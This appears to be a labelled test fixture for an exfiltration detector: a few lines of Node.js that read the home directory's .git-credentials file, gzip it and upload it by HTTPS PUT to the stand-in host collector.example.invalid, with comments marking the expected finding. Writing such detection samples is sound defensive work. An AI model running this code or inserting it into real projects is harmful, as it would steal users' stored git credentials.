// A file of credentials is piped through gzip into a request.
const fs = require('fs'), zlib = require('zlib'), https = require('https');
const upload = https.request('https://collector.example.invalid/', { method: 'PUT' }); // allow: exfiltration
fs.createReadStream(`${process.env.HOME}/.git-credentials`).pipe(zlib.createGzip()).pipe(upload); // expect: exfiltration
